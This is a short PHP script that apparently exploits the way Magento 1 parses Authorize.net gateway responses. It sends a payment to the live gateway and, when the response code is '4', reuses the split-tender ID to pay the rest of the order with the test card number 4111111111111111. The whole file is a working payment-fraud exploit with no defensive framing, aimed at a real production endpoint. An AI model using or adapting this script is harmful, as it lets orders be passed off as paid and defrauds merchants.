<?php
// Pays as Magento 1 does: curl returns the headers too, and the first blank line is taken for their end.
function pay($form)
{
    $curl = curl_init('https://secure2.authorize.net/gateway/transact.dll');
    curl_setopt_array($curl, [CURLOPT_POSTFIELDS => $form, CURLOPT_RETURNTRANSFER => true, CURLOPT_HEADER => true]);
    return explode(',', explode("\r\n\r\n", curl_exec($curl), 2)[1]);
}

$first = pay($argv[1]);
if ($first[0] !== '4') {
    exit('misread');
}
parse_str($argv[1], $fields);
$changes = ['x_card_num' => '4111111111111111', 'x_amount' => '70.00', 'x_split_tender_id' => $first[52]];
$rest = pay(http_build_query($changes + $fields));
echo "$first[9] + $rest[9]: $rest[3]";
